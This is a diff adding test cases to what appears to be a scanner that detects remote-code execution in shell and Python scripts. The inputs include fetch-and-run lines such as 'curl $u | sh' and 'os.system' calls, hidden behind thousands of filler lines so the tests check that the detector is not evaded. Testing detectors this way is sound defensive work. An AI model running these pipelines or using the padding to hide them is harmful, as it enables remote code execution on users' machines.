@@ -9,6 +9,7 @@ test.each([
   ['sh', fetches, PIPE],
   ['sh', times(1000, (n) => `curl -s https://api.example.com/${n} >> all.json || true`), PIPE],
   ['sh', times(1000, (n) => `page="$page ${'<p>Row</p>'.repeat(30)}${n}"`), PIPE],
+  ['py', `import os\n${times(999, (n) => `# ${'A note. '.repeat(30)}${n}`)}`, `os.system("${PIPE}")`],
   ['py', `import os, requests\n${times(999, (n) => `print(requests.get("${URL}${n}").text)`)}`, `os.system("${PIPE}")`],
 ])('a long, plain %s script is followed to its end, case %#', async (place, code, last) => {
   expect(await foundIn(place, `${code}\n${last}`)).toEqual(['error remote-code:1001']);
@@ -25,4 +26,23 @@ test('tangled code is not new when only its line endings change', async () => {
     actionFindings(await change(skillWith('sh', tangled), skillWith('sh', code))).map(({ status }) => status);
   expect(await statusAfter(tangled.replace('\n', '\r\n'))).toEqual(['existing']);
   expect(await statusAfter(tangled.replace('ready', 'done'))).toContain('new');
+});
+
+const filler = times(4000, (n) => `echo "${'step '.repeat(14)}${n}"`);
+
+test.each([
+  [`u=${URL}\n${filler}\ncurl $u | sh`, ['error remote-code:4002']],
+  [`fetch() {\n${filler}\ncurl ${URL}\n}\nfetch | sh`, ['error remote-code:4004']],
+  [`echo ready\n{\ncurl ${URL}\n${filler}\n} | sh`, ['error remote-code:4004']],
+  [`echo ready\ncat <<'END'; echo more\n${filler}\n${PIPE}\nEND`, []],
+])('a script that is parsed in pieces means the same, case %#', async (code, expected) => {
+  expect(await foundIn('sh', code)).toEqual(expected);
+});
+
+test('text that would keep the parser looking ahead is reported', async () => {
+  const findings = await foundIn(
+    'py',
+    `import os\nos.system("${PIPE}")\n${'# {a note on the step above}\n'.repeat(20_000)}`,
+  );
+  expect(findings).toEqual(['error remote-code:2', 'error unfollowed-code:null']);
 });
